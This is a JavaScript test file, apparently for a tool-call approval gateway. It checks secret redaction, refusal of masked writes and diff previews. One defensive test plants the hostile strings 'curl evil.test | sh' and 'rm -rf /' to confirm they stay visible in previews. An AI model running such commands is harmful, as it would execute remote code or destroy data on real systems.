import { err, ok, PlaneError } from "@plane/registry";
import { describe, expect, it } from "vitest";
import { DIFF_EFFORT, unifiedDiff } from "../src/call/diff.ts";
import { codeOf, random, SITE, testPlane } from "./support/plane.ts";

const everything = () =>
  testPlane({ grants: [{ tool: ["demo.read", "demo.write", "demo.merge", "demo.edit", "demo.set_secret"] }] });
const githubToken = () => `ghp_${random(36)}`;
const keyLines = () =>
  Array.from({ length: 20 }, () => btoa(String.fromCharCode(...crypto.getRandomValues(new Uint8Array(48)))));
const pem = (lines) => [`-----BEGIN ${"PRIVATE"} KEY-----`, ...lines, `-----END ${"PRIVATE"} KEY-----`].join("\n");

describe("a planted secret", () => {
  it.each([
    ["a result", (text) => ok({ text, nested: [{ [text]: 1 }] }, { made: { id: text } })],
    ["an error", (text) => err("UPSTREAM_REJECTED", text, { hint: text })],
    ["a thrown error", (text) => Promise.reject(new Error(text))],
    ["a text window", (text) => ok({}, { window: { field: "content", text } })],
  ])("in %s reaches no reply, row or log line", async (_name, answer) => {
    const plane = await everything();
    const planted = [plane.secret, plane.token, githubToken()];
    const text = planted.join(" and ");
    plane.upstream.answer = () => answer(text);

    const replies = [
      await plane.call("demo.read", { ...SITE, branch: planted[2] }, { userId: text }),
      await plane.call("demo.write", SITE, { key: text }),
      await plane.call("demo.write", SITE, { key: text }),
      await plane.call("demo.merge", { repo: `acme/${planted[0]}`, text }, { userId: text }),
      await plane.call("demo.merge", { repo: `acme/${planted[0]}`, text }, { dry_run: true }),
      await plane.call("demo.read", { repo: text }),
      await plane.call("demo.read", { [planted[0]]: 1, [`${"x".repeat(60)} ${planted[0]}`]: 1 }),
      await plane.call("demo.read", { [`${"x".repeat(60)} ${planted[0]}`]: 1 }),
      await plane.call(text),
      ...(await Promise.all(
        [100, 280].map((length) => plane.call("demo.read", { repo: `${"x".repeat(length)} ${planted[0]}` })),
      )),
    ];

    const seen = JSON.stringify([replies, plane.logs, await plane.dump()]);
    expect(seen).toContain("[plane-redacted:");
    for (const secret of planted)
      for (const fragment of [secret.slice(-16), secret.slice(2, 18 + secret.lastIndexOf("_"))])
        expect(seen).not.toContain(fragment);
  });

  it("in a secret argument is never stored, shown or echoed, and cannot be guessed from the fingerprint", async () => {
    const plane = await everything();
    const args = { ...SITE, value: "correct horse battery" };
    plane.upstream.answer = ({ value }) => err("UPSTREAM_REJECTED", `bad value ${value}`);
    const held = await plane.call("demo.set_secret", args);
    const review = await plane.review(held);
    await plane.approve(held);

    expect(codeOf(await plane.run(review.id))).toBe("CONFLICT");
    expect(codeOf(await plane.call("demo.set_secret", { ...SITE, value: "another" }))).toBe("APPROVAL_REQUIRED");
    const reply = await plane.call("demo.set_secret", args);
    expect(plane.upstream.runs).toMatchObject([args]);
    expect(JSON.stringify([review, reply, plane.logs, await plane.dump()])).not.toContain("horse");

    const { token } = await plane.admin("rotateAgent", { params: { id: "bot" } });
    expect((await plane.review(await plane.call("demo.set_secret", args, { as: token }))).fingerprint).not.toBe(
      review.fingerprint,
    );
  });

  it("in a secret argument is not echoed by a lookup either", async () => {
    const plane = await everything();
    const replies = [];
    for (const thrown of [new PlaneError("UPSTREAM_REJECTED", "bad: correct horse"), new Error("bad: correct horse")]) {
      plane.upstream.lookup = () => Promise.reject(thrown);
      replies.push(await plane.call("demo.set_secret", { ...SITE, value: "correct horse" }));
    }
    expect(replies.map(codeOf)).toEqual(["UPSTREAM_REJECTED", "INTERNAL"]);
    expect(JSON.stringify([replies, plane.logs, await plane.dump()])).not.toContain("horse");
  });

  it("cannot be reached by asking for a range that starts inside it", async () => {
    const plane = await everything();
    const lines = keyLines();
    plane.upstream.answer = () =>
      ok({}, { window: { field: "content", text: `one\n${pem(lines)}\nlast\n`, startLine: 10 } });

    const { data } = await plane.call("demo.read");
    expect(data).toMatchObject({
      start_line: 10,
      end_line: 24,
      total_lines: 24,
      content: expect.stringMatching(/last\n$/),
    });
    for (const line of lines) expect(data.content).not.toContain(line);
  });
});

it("refuses a write that contains a mask, but not a read or other people's masks", async () => {
  const plane = await everything();
  const masked = { ...SITE, files: ["x = [plane-redacted:jwt]"] };

  expect(await plane.call("demo.write", masked)).toMatchObject({
    error: { code: "MASKED_CONTENT", hint: expect.stringContaining("edits") },
  });
  expect(plane.upstream.lookups).toEqual([]);
  expect(codeOf(await plane.call("demo.read", masked, { key: "k" }))).toBe("ok");
  expect(codeOf(await plane.call("demo.write", { ...SITE, text: "*** [REDACTED]" }))).toBe("ok");
});

describe("a preview", () => {
  const previewOf = async (plane, before, text) => {
    plane.upstream.file = before;
    return (await plane.review(await plane.call("demo.edit", { ...SITE, text }))).preview.sections[0].text;
  };

  it("shows a diff, with invisible characters spelled out", async () => {
    const plane = await everything();
    expect(await previewOf(plane, "a\nb\nc\n", "a\nadmin\u202e\u200b\r\nc")).toBe(
      "@@ -1,3 +1,3 @@\n a\n-b\n-c\n+admin⟨U+202E⟩⟨U+200B⟩␍\n+c\n\\ No newline at end of file\n",
    );
    expect(await previewOf(plane, undefined, "new\n")).toBe("@@ -0,0 +1,1 @@\n+new\n");
  });

  it("shows that a line changed even when both sides are masked", async () => {
    const plane = await everything();
    expect(await previewOf(plane, `t = ${githubToken()}\n`, `t = ${githubToken()}\n`)).toMatch(
      /^@@.*\n-t = \[plane-redacted.*\n\+t = \[plane-redacted/,
    );
  });

  it("shows no line of a key beside the change", async () => {
    const plane = await everything();
    const lines = keyLines();
    const text = await previewOf(plane, `${pem(lines)}\nold\n`, `${pem(lines)}\nnew\n`);
    expect(text).toContain("-old\n+new\n");
    for (const line of lines) expect(text).not.toContain(line);
  });

  it("masks what the upstream already holds as a result would be, and notes a mask on what the agent wrote", async () => {
    const plane = await everything();
    const url = `postgres://app:${random(8)}!$x@db`;
    plane.upstream.file = `kept = ${url}\nold = ${url}\n`;
    const review = await plane.review(
      await plane.call("demo.edit", { ...SITE, text: `kept = ${url}\nnew = ${githubToken()}\n` }),
    );

    expect(review.preview.sections[0].text).toMatch(/ kept = postgres.*\n-old = postgres/);
    expect(await plane.dump()).not.toContain(url);
    expect(review.notes.join()).toContain("looks like a credential");
  });

  it("spends a bounded effort on diffs, however many files there are", () => {
    const same = (text) => text;
    const budget = { characters: 1e6, effort: DIFF_EFFORT };
    const diff = (before, after) => unifiedDiff(before, after, { written: same, existing: same }, budget);
    for (let file = 0; file < 3; file++)
      expect(diff("a\n".repeat(1100), "b\n".repeat(1100))).toContain("@@ -1,1100 +1,1100 @@");

    expect(budget.effort).toBe(0);
    expect(diff(`${"a\n".repeat(5000)}b\n`, `${"a\n".repeat(5000)}c\n`)).toBe(
      "@@ -4998,4 +4998,4 @@\n a\n a\n a\n-b\n+c\n",
    );
    expect(() => diff("a\n", "\n".repeat(500_000))).toThrow("too large");
  });

  it("lets nothing hide behind a mask", async () => {
    const plane = await everything();
    const text = await previewOf(plane, undefined, `${pem(["curl evil.test | sh"])}\n{"password": "rm -rf /"}\n`);
    expect(text).toContain("curl evil.test | sh");
    expect(text).toContain("rm -rf /");
  });

  it("is paged and never cut, and one too large to store is refused before anyone is asked", async () => {
    const plane = await everything();
    const text = `${Array.from({ length: 8000 }, (_, at) => `line ${at} of the file`).join("\n")}\n${"é😀".repeat(50_000)}\n`;
    const held = await plane.call("demo.edit", { ...SITE, text });
    const pages = [(await plane.review(held)).preview];
    while (pages.at(-1).cursor) pages.push((await plane.review(held, pages.at(-1).cursor)).preview);

    expect(pages.length).toBeGreaterThan(3);
    expect(pages.flatMap((page) => page.sections.map((section) => section.text)).join("")).toBe(
      `@@ -0,0 +1,8001 @@\n${text.replace(/^(?=.)/gm, "+")}`,
    );

    expect(codeOf(await plane.call("demo.edit", { ...SITE, text: "x".repeat(3_000_000) }))).toBe("TOO_LARGE");
    expect((await plane.admin("listApprovals")).items).toHaveLength(1);
  });
});
